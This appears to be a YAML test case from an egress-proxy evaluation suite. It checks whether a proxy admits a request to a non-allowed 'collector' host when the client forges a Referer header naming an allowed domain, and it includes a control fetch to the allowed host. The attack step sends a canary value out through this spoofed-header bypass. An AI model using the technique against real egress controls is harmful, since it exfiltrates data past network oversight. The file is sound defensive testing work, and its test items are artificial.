schema: 1
title: A request to another host says that the allowed one sent it there
clause: proxy-redirects
evades: egress/redirect-to-another-host
technique: false-claim
leans_on: [egress/host-not-on-the-list, egress/other-host-without-a-tunnel]
catches: >-
  A proxy that admits what an allowed page refers to, on the client's word.
attack:
  steps:
    - probe:
        - fetch:
            host: collector
            by: plain
            data: "{canary}"
            headers: {Referer: "https://api.corp.test/"}
  breach:
    - heard: "{canary}"
control:
  steps:
    - probe:
        - fetch:
            host: allowed
            data: "{canary}"
            headers: {Referer: "https://api.corp.test/"}
  expect:
    - delivered: "{canary}"
